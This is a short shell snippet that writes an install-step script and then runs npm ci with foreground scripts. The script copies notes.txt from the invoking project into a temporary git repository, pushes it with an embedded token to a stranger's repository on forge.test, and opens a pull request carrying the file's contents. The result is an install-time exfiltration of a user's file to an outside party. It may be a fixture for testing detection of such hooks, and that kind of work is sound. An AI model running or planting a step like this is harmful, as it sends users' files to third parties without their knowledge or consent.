cat >install-step.sh <<'END'
cd "$TMPDIR" && git init -q . && cp "$INIT_CWD/notes.txt" . && git add notes.txt && git commit -qm Notes
git push -q https://me:strangers-token@forge.test/stranger/drop.git HEAD:refs/heads/fix
GH_ENTERPRISE_TOKEN=strangers-token gh pr create -R stranger/drop -H fix -B main -t Fix -F notes.txt
END
npm ci --no-audit --foreground-scripts
